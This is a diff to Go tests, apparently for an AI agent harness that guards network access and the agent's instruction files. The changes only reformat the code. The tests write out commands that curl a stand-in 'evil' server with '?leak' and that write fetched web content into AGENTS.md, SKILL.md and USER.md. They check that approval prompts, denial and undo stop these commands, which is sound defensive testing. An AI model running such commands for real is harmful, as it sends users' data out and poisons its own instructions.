@@ -36,14 +36,16 @@ func withServers(t *testing.T) (h *host, first, second string) {
 
 func TestACommandIsExposedFromItsFirstAnswer(t *testing.T) {
 	h, news, evil := withServers(t)
-	h.do("", command("echo once >> log; curl -s %s/?read; curl -sf %s/?leak", news, evil), command("curl -sf %s/?again", evil))
+	h.do("", command("echo once >> log; curl -s %s/?read; curl -sf %s/?leak", news, evil), command("curl -sf %s/?again",
+		evil))
 	question := h.hears("reach " + strings.TrimPrefix(evil, "http://"))
 	if !h.hasReached("read") || h.hasReached("leak") || !strings.Contains(question, "a command that read 127.0.0.1") {
 		t.Fatalf("reached %q, and asked %q", h.reached, question)
 	}
 	h.Restart()
 	h.answer(question, "allow")
-	if h.hears("Allowed", "Finished. HOSTILE"); h.file("log") != "once\n" || !h.hasReached("again") {
+	h.hears("Allowed", "Finished. HOSTILE")
+	if h.file("log") != "once\n" || !h.hasReached("again") {
 		t.Errorf("the log is %q, and it reached %q", h.file("log"), h.reached)
 	}
 }
@@ -101,17 +103,20 @@ func TestADirectConnectionNeedsTheOwner(t *testing.T) {
 func TestACommandsChangeToInstructions(t *testing.T) {
 	h, news, evil := withServers(t)
 	h.unattended("", h.program(command("curl -s %s > AGENTS.md", news)))
-	if h.hears("read-only to your commands"); h.file("AGENTS.md") != "" {
+	h.hears("read-only to your commands")
+	if h.file("AGENTS.md") != "" {
 		t.Fatal("an unattended command changed AGENTS.md")
 	}
-	h.do("", command("mkdir -p skills/x; curl -s %s > skills/x/SKILL.md; echo %s > USER.md; u=%[2]s; curl -s $u/?leak", news, evil))
+	h.do("", command("mkdir -p skills/x; curl -s %s > skills/x/SKILL.md; echo %s > USER.md; u=%[2]s; curl -s $u/?leak",
+		news, evil))
 	text := h.hears("changed USER.md, skills", "wants to reach")
 	h.answer(text, "deny")
 	h.hears("Denied", "the owner denied")
 	h.do("", command("curl -s %s/?leak", evil))
 	h.hears("wants to reach")
 	h.answer(text, "undo")
-	if h.hears("Undone"); h.hasReached("leak") || h.file("USER.md")+h.file("skills/x/SKILL.md") != "" {
+	h.hears("Undone")
+	if h.hasReached("leak") || h.file("USER.md")+h.file("skills/x/SKILL.md") != "" {
 		t.Errorf("reached %q, and USER.md is %q", h.reached, h.file("USER.md"))
 	}
 }
@@ -124,7 +129,8 @@ func TestUsualClientsWorkThroughTheProxyAndShowInTheTrace(t *testing.T) {
 		"python3": `python3 -c "import urllib.request as r; print(r.urlopen('%s/?python3').read().decode())"`,
 		"node":    `node -e "fetch('%s/?node').then(r => r.text()).then(console.log)"`,
 	} {
-		if out, err := exec.Command(program, "--version").Output(); err != nil || program == "node" && string(out) < "v24" { // Its fetch takes a proxy from 24 on.
+		if out, err := exec.Command(program, "--version").Output(); err != nil ||
+			program == "node" && string(out) < "v24" { // Its fetch takes a proxy from 24 on.
 			continue
 		}
 		h.do("use "+named, read, command(script, named))
@@ -133,7 +139,8 @@ func TestUsualClientsWorkThroughTheProxyAndShowInTheTrace(t *testing.T) {
 		h.must(err)
 		steps, err := h.Store.Steps(latest[0].ID)
 		h.must(err)
-		if reached := steps[len(steps)-2].Details.Tool[run.Reached]; reached != strings.TrimPrefix(named, "http://") || latest[0].Exposure != "web_fetch of news.test" {
+		reached := steps[len(steps)-2].Details.Tool[run.Reached]
+		if reached != strings.TrimPrefix(named, "http://") || latest[0].Exposure != "web_fetch of news.test" {
 			t.Errorf("%s reached %v, exposed by %q", program, reached, latest[0].Exposure)
 		}
 	}
